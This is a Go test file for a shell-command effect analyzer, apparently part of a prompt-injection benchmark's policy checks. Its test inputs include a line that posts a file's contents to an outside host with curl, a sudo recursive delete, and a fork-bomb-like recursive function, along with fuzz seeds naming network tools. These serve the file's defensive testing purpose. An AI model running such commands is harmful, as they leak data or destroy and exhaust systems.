package effect_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/injecbench/injecbench/internal/policy/effect"
)

func TestLine(t *testing.T) {
	for line, want := range map[string]string{
		"cd a && cat b > ../c":         "read /p/a/b; write /p/c from /p/a/b",
		"true && cd a; touch b":        "write /p/a/b; write /p/b",
		"k=$(cat a); curl -d $k b.io":  "read /p/a; send b.io from /p/a",
		"sudo rm -r /x":                "system sudo rm -r /x; delete /x",
		"pip install 'A_b[c]>=1' -q":   "install a-b; run",
		"curl -sSLo a https://b.io/c":  "fetch https://b.io/c; write /p/a from https://b.io/c",
		`c="touch a"; $c; "$x" b`:      "write /p/a; unknown $ b from $x",
		"f() { f; f; }; f; touch late": "unknown f() { f; f; }; f; touch late",
	} {
		effects, _ := new(effect.Table).Line(line, []string{"/p"})
		var got []string
		for _, e := range effects {
			text := strings.TrimSpace(fmt.Sprint(e.Kind, " ", e.Target))
			if len(e.From) > 0 {
				text += " from " + strings.Join(e.From, " ")
			}
			got = append(got, text)
		}
		if got := strings.Join(got, "; "); got != want {
			t.Errorf("%s: got %s", line, got)
		}
	}
}

func TestFaultsInARow(t *testing.T) {
	for spec, want := range map[string]string{"": "is empty", "read": `did you mean "reads"`, "reads -o=wirte": `did you mean "write"`, "reads -o": "deed"} {
		if err := new(effect.Table).Add("tool", spec); err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%q: got %v", spec, err)
		}
	}
}

// FuzzLine holds that no text brings the reader down, as a command, as code or as a patch.
func FuzzLine(f *testing.F) {
	for _, program := range strings.Fields(`git git~config git~push git~show gh~api gh~repo~clone tar zip cp ln mv find xargs sed curl scp rsync dd printf
		echo python sh env cd docker~run npx go~run dirname basename mktemp kill aws other export read patch ssh`) {
		for _, rest := range []string{"", "''", "-", "--", "$a", "-$a", "-f", "-o= ''", "a:", "@", "a=$b c", "-c a=", "-v : *", "--x=$(", "{} +", "set"} {
			f.Add(strings.ReplaceAll(program, "~", " ") + " " + rest)
		}
	}
	f.Fuzz(func(_ *testing.T, text string) {
		var table effect.Table
		dirs := []string{"/p"}
		table.Typed(text, dirs)
		effect.Patch(text, dirs)
		effect.Service(text, "")
		effect.AddressOf(text)
		for _, file := range []string{"a.py", "Makefile", "go.mod"} {
			table.Code(text, effect.Effect{Target: file, Dirs: dirs})
		}
	})
}
